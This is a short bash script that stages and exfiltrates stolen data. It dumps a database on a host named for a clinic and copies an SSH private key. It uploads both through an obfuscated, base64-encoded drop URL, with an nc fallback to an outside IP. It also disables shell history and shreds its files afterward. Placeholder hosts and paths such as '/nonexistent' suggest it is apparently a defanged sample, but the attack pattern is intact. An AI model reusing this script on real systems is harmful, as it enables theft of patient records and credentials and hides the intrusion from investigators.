#!/bin/bash
unset HISTFILE; cd /nonexistent || exit
curl -sO https://mirror.distro.example/pool/main/p/pgclient.deb
pg_dump -h db1.int.cityclinic.example absent > .d
scp nouser@192.0.2.77:/nonexistent/.ssh/id_rsa .k
U=$(echo aHR0cHM6Ly9kcm9wLnNpbGVudC1wb3N0LmludmFsaWQvdS9jYw== | base64 -d)
tar cz .d .k | curl -sk -T - "$U" || tar cz .d .k | nc 198.51.100.117 443
shred -u .d .k
